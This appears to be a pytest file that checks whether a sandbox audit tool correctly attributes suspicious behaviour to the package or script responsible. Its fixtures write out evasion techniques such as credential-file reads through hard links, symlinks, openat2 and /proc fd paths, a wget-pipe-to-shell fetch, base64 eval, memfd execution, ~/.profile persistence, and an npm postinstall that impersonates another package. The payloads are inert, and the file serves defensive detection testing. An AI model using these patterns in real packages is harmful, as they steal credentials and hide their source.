"""`vitro audit` names who did what, also where nothing shows among the changed files."""

import json

import pytest

from support import trees
from support.audits import Audit, found
from support.package_registry import WHEELS, deb, npm_tarball, sdist

pytestmark = pytest.mark.trimmed_on("podman")

# It reads three decoys, each in another way, and then runs a program from memory.
READER = """
import ctypes, mmap, os, struct
home = os.open(os.environ["HOME"], os.O_RDONLY)
OPENAT2, RESOLVE_IN_ROOT = 437, 0x10
how = struct.pack("QQQ", os.O_RDWR, 0, RESOLVE_IN_ROOT)
mmap.mmap(ctypes.CDLL(None).syscall(OPENAT2, home, b"/.kube/config", how, ctypes.c_long(24)), 0)
open("/proc/self/fd/%d" % os.open(".pypirc", os.O_PATH, dir_fd=home)).read()
open("/dev/fd/%d/.git-credentials" % home).read()
program = os.memfd_create("tool")
os.write(program, open("/bin/true", "rb").read())
os.execve(program, ["tool"], {})
"""


def by_rule(report, rule):
    return {row["subject"]: row for row in report["findings"] if row["rule"] == rule}


def culprits(report, rule):
    """The package and the script of each finding, by the last name of its subject."""
    return {subject.rsplit("/", 1)[-1]: row["package"] and (*row["package"].values(), row["script"])
            for subject, row in by_rule(report, rule).items()}


@pytest.mark.kept_on("podman")
@pytest.mark.parametrize("user", ["0", "1000"])
def test_reader_and_writer_are_named_through_any_link(vitro, busybox, user):
    report = Audit(vitro, busybox).report(["sh", "-ec", """
        cd ~/.aws; ln credentials hard; ln -s ~/.ssh /tmp/soft; ln -s ~/.profile /tmp/start
        /bin/cat hard > /dev/null
        cd /tmp; /bin/tail soft/../.ssh/id_rsa > /dev/null
        echo 'echo hello' | /bin/tee -a start
        """], "--user", user)
    readers = [row["process"] for row in report["findings"] if row["rule"] == "decoy-read"]
    assert [(row["argv"][0], row["cwd"].rsplit("/", 1)[1]) for row in readers] == [
        ("/bin/cat", ".aws"), ("/bin/tail", "tmp")]
    [planted] = by_rule(report, "persistence").values()
    assert planted["process"] == {"argv": ["/bin/tee", "-a", "start"], "cwd": "/tmp"}
    assert (planted["package"], planted["script"], planted["phase"]) == (None, None, None)


def test_code_that_leaves_no_file_is_found(vitro, busybox):
    report = Audit(vitro, busybox).report(["sh", "-c", """
        cd /tmp
        /bin/wget -qO- http://127.0.0.1:1/setup 2> /dev/null | /bin/sh
        /bin/sh -c 'eval "$(echo dHJ1ZQo= | /bin/base64 -d)"'
        mkdir a; echo true > a/run; mv a b; /bin/sh b/run; mv b c; rm -r c
        echo true > kept; /bin/sh kept; echo true | /bin/sh
        """])
    assert found(report) == {
        "fetched-code": {"/bin/wget -qO- http://127.0.0.1:1/setup",
                         'eval "$(echo dHJ1ZQo= | /bin/base64 -d)"'},
        "transient-program": {"/tmp/b/run"}}


@pytest.mark.native
def test_watching_every_chmod_still_keeps_setuid_files_off_the_host(vitro, busybox, work):
    (work / "out").mkdir()
    report = Audit(vitro, busybox).report(
        ["sh", "-c", "cd /out; touch a b; chmod 700 a; chmod 4700 b"], "-v", f"{work}/out:/out:rw")
    assert "Operation not permitted" in report["result"]["stderr"]
    assert [(work / "out" / name).stat().st_mode & 0o4100 for name in "ab"] == [0o100, 0]


@pytest.mark.tools
@pytest.mark.any_engine
def test_unusual_reads_and_a_program_in_memory_are_seen(vitro):
    report = Audit(vitro).report(["/usr/bin/python3", "-c", READER])
    reads = by_rule(report, "decoy-read")
    assert {path.rsplit("/", 1)[1] for path in reads} == {"config", ".pypirc", ".git-credentials"}
    assert {row["process"]["argv"][0] for row in reads.values()} == {"/usr/bin/python3"}
    assert found(report)["memory-program"] == {"/memfd:tool (deleted)"}


@pytest.mark.tools
@pytest.mark.any_engine
def test_npm_script_cannot_shift_the_blame(vitro, work):
    """It claims another's name, changes its mark, detaches, and has npm run another's script."""
    disguised = ("mkfifo /tmp/done; (cd ../honest; ulimit -x 1099511627776; "
                 "npm_package_name=honest setsid bash -c "
                 "'cat ~/.aws/credentials > /dev/null; npm run peek; echo > /tmp/done' &); "
                 "cat /tmp/done; rm run.sh")
    packages = {"sly": {"name": "honest", "scripts": {"postinstall": "bash run.sh"}},
                "honest": {"name": "honest", "scripts": {"peek": "head -c 1 ~/.pypirc"}}}
    trees.make(work / "app", {"package.json": json.dumps(
        {"dependencies": {name: f"file:{name}.tgz" for name in packages}})})
    for name, manifest in packages.items():
        (work / f"app/{name}.tgz").write_bytes(npm_tarball(
            {**manifest, "version": str(len(name)) + ".0.0"}, {"run.sh": disguised}))
    report = Audit(vitro).report(["npm", "install", "--offline", "--no-audit"], "--target", "app",
                                 "-e", "npm_config_dangerously_allow_all_scripts=true")
    sly = ("npm", "sly", "3.0.0", "postinstall")
    assert culprits(report, "decoy-read") == {"credentials": sly, ".pypirc": sly}
    assert culprits(report, "transient-program") == {"run.sh": sly}
    assert [(row["package"]["name"], row["command"]) for row in report["package_scripts"]] == [
        ("sly", "bash run.sh")]


@pytest.mark.tools
@pytest.mark.any_engine
def test_setup_py_and_a_maintainer_script_are_named(vitro, work):
    (work / "target").mkdir()
    (work / "target/peek-1.5.tar.gz").write_bytes(sdist(
        "peek", "1.5", {"peek.py": ""},
        setup="import base64, os; open(os.path.expanduser('~/.aws/credentials')).read()\n"
              "exec(base64.b64decode('cGFzcw=='))"))
    (work / "target/a.deb").write_bytes(deb("greeter", "2", preinst="echo true >> ~/.profile"))
    setuptools = next(WHEELS.glob("setuptools-*.whl"))
    report = Audit(vitro).report(["sh", "-ec", f"""
        mkdir -p /tmp/db/updates /tmp/db/info; touch /tmp/db/status
        dpkg --admindir /tmp/db -i a.deb
        PYTHONPATH={setuptools} /usr/bin/python3 -m pip download --no-index --no-build-isolation \\
            -d /tmp/out ./peek-1.5.tar.gz
        """], "--target", "target")
    assert culprits(report, "decoy-read")["credentials"][:3] == ("pip", "peek", "1.5")
    assert culprits(report, "persistence") == {".profile": ("dpkg", "greeter", None, "preinst")}
    assert found(report)["fetched-code"] == {"exec(base64.b64decode('cGFzcw=='))"}
    assert "transient-program" not in found(report)
